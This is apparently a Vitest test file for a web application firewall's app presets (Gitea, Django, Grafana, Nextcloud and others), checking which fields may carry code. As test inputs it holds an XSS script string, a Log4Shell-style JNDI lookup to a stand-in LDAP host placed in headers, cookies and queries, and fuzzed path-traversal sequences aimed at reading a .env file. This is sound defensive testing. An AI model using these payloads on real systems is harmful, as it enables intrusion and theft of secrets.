import { readFileSync } from "node:fs";
import { join } from "node:path";
import * as fc from "fast-check";
import { stringify } from "smol-toml";
import { describe, expect, test } from "vitest";
import { loadConfig } from "../../../cli/config/load.ts";
import { PRESETS } from "../../../worker/config/presets-apps.ts";
import { lenientPaths } from "../../../worker/http/url.ts";
import { folderWith, merlon, ROOT } from "../../support/cli.ts";
import { CODE_ROWS, judgeWith, presetOf } from "../tune/support.ts";

const SCRIPT = "<script>alert(1)</script>";
const JNDI = "$" + "{jndi:ldap://logs.example/a}";
const post = (url, form, headers) => ({ url, body: String(new URLSearchParams(form)), headers });
const json = (url, body, method) => ({
  url,
  method,
  body: JSON.stringify(body),
  headers: { "content-type": "application/json" },
});
const judges = Object.fromEntries(
  Object.keys(PRESETS).map((name) => [name, judgeWith({ presets: [{ name }] })]),
);
const plain = judgeWith({});

test.for(CODE_ROWS.filter(({ id }) => presetOf(id)))("$id passes with its preset", async (row) => {
  expect(await judges[presetOf(row.id)](row)).toBe("allow");
});

// Forgejo has Gitea's template, which init.test.ts tries.
test.for(Object.keys(PRESETS).filter((name) => !["gitea", "forgejo"].includes(name)))(
  "the %s template observes, and passes its own tests",
  async (name) => {
    const cwd = join(ROOT, "templates", name);
    expect(loadConfig(join(cwd, "merlon.toml"), "serve")).toMatchObject({
      config: { mode: "observe", live: { enabled: true }, presets: [{ name }] },
      warnings: [],
    });
    expect(await merlon(["test"], { cwd })).toMatchObject({ status: 0 });
  },
);

/** Each request takes a field's name. The first name is the preset's to pass, and the second is not. */
const CASES = [
  ["gitea", "content", "ref", (name) => post("/ada/.profile/pulls/12/comments", { [name]: SCRIPT })],
  ["gitea", "content", "path", (name) => post("/ada/app/pulls/3/files/reviews/comments", { [name]: SCRIPT })],
  ["gitea", "content", "tree_path", (name) => post("/ada/app/_edit/main/a/b.js", { [name]: SCRIPT })],
  ["gitea", "q", "sort", (name) => ({ url: `/explore/code?${name}=${SCRIPT}` })],
  ["forgejo", "body", "ref", (name) => json("/api/v1/repos/ada/app/issues", { [name]: SCRIPT })],
  ["django", "items-0-body", "items-0-id", (name) => post("/admin/shop/list/7/change/", { [name]: SCRIPT })],
  ["django", "password", "username", (name) => post("/admin/login/", { [name]: SCRIPT })],
  [
    "grafana",
    "panels",
    "title",
    (name) => json("/api/dashboards/db", { dashboard: { [name]: [{ a: SCRIPT }] } }),
  ],
  ["grafana", "model", "refId", (name) => json("/api/v1/eval", { data: [{ [name]: { expr: SCRIPT } }] })],
  ["grafana", "q", "db", (name) => ({ url: `/api/datasources/proxy/uid/a1/query?${name}=${SCRIPT}` })],
  [
    "nextcloud",
    "autosaveContent",
    "filePath",
    (name) => json("/apps/text/session/9/save", { [name]: SCRIPT }),
  ],
  ["jupyter", "content", "type", (name) => json("/user/ada/api/contents/a.html", { [name]: SCRIPT }, "PUT")],
  ["chat", "text", "type", (name) => json("/v1/messages", { messages: [{ content: [{ [name]: SCRIPT }] }] })],
  ["chat", "prompt", "model", (name) => json("/api/generate", { [name]: SCRIPT })],
];
test.for(CASES)("%s passes code in %s, and not in %s", async ([preset, honest, other, request]) => {
  expect(await plain(request(honest))).toBe("attack-score");
  expect(await judges[preset](request(honest))).toBe("allow");
  expect(await judges[preset](request(other))).toBe("attack-score");
});

test("a look-up can be quoted in a body, and nowhere else in that request", async () => {
  const issue = "/ada/app/issues/new";
  const content = { content: `We saw ${JNDI} in the log` };
  expect(await judges.gitea(post(issue, content))).toBe("allow");
  for (const request of [
    post(issue, content, { "x-api-version": JNDI }),
    post(issue, content, { cookie: `a=${encodeURIComponent(JNDI)}` }),
    post(`${issue}?a=${encodeURIComponent(JNDI)}`, content),
    post("/user/login", content),
  ])
    expect(await judges.gitea(request)).toBe("managed-jndi-lookup");
});

describe("on one host and under a prefix", () => {
  const judge = judgeWith({
    presets: [
      { name: "gitea", host: "Git.example.com", path_prefix: "/v1.0/cöde/" },
      { name: "gitea", host: "forge.example.com" },
      { name: "django", path_prefix: "/backoffice" },
    ],
  });
  test.for([
    ["https://git.example.com/v1.0/c%C3%B6de/ada/app/issues/new", "allow"],
    ["https://forge.example.com/ada/app/issues/new", "allow"],
    ["https://git.example.com/ada/app/issues/new", "attack-score"],
    ["https://git.example.com/v1x0/c%C3%B6de/ada/app/issues/new", "attack-score"],
    ["https://www.example.com/v1.0/c%C3%B6de/ada/app/issues/new", "attack-score"],
    ["/backoffice/blog/post/add/", "allow"],
    ["/admin/blog/post/add/", "attack-score"],
  ])("%s: %s", async ([url, verdict]) => expect(await judge(post(url, { content: SCRIPT }))).toBe(verdict));
});

test("no reading of an allowed path leaves the app's folder", async () => {
  const judge = judgeWith({ presets: [{ name: "webdav", path_prefix: "/dav" }] });
  const pieces = fc.constantFrom("/", "/", "..", ".", ";", "%2F", "%5C", "%2e", "%3B", "%252e", "a", "\\");
  let allowed = 0;
  await fc.assert(
    fc.asyncProperty(fc.array(pieces, { maxLength: 7 }), async (middle) => {
      const { verdict, path } = await judge.inFull({ url: `/dav/${middle.join("")}/.env` });
      if (verdict !== "allow") return;
      allowed++;
      for (const reading of [path, ...lenientPaths(path)]) expect(reading).toMatch(/^\/dav\//);
    }),
    { seed: 1, numRuns: 600, examples: [[["..", ";"]], [["a", "%2F", "..", ";", "/", "..", ";"]]] },
  );
  expect(allowed).toBeGreaterThan(100);
});

test("the file's own rules still come first", async () => {
  const rules = [{ id: "closed", expression: "true", action: "block" }];
  const judge = judgeWith({ presets: [{ name: "gitea" }], rules });
  expect(await judge({ url: "/ada/app/src/branch/main/.env" })).toBe("closed");
});

test.for([
  [{ name: "gitae" }, 'Did you mean "gitea"?'],
  [{ name: "gitea", path_prefix: "git" }, "must be the start of a path"],
  [{ name: "gitea", path_prefix: "/git/*" }, "must be the start of a path"],
  [{ name: "gitea", host: "https://git.example.com" }, "must be a host name"],
])("%j is refused", ([preset, cause]) => {
  const folder = folderWith({ "merlon.toml": stringify({ presets: [preset] }) });
  expect(() => loadConfig(join(folder, "merlon.toml"), "serve")).toThrow(cause);
});

test("the docs name every preset", () => {
  const page = readFileSync(join(ROOT, "docs/presets.md"), "utf8");
  expect(Object.keys(PRESETS).filter((name) => !page.includes(`\`${name}\``))).toEqual([]);
});
